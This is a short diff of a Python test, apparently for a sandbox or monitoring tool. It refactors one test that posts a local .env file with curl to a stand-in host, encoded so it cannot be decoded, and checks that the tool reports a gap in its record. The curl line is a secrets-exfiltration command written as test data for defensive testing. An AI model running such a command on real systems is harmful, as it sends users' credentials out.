@@ -291,7 +291,8 @@ def test_the_summary_at_exit_puts_first_what_the_report_does(account, internet, 
 def test_a_request_that_cannot_be_decoded_is_a_gap(coding, titles, account, internet, observer):
     internet.https("a.test")
     account.write(".env", ENV_FILE)
-    run = account.jail(f"curl -sS -H 'Content-Encoding: {coding}' --data-binary @.env https://a.test/", "--observe", *ALLOWED)
+    post = f"curl -sS -H 'Content-Encoding: {coding}' --data-binary @.env https://a.test/"
+    run = account.jail(post, "--observe", *ALLOWED)
     assert "the record has 1 gap, so something may have gone unseen" in run.stderr
     assert [finding["title"] for finding in summary_of(account)["findings"]] == titles
     assert [event["what"] for event in account.events(type="gap")] == ["search"]
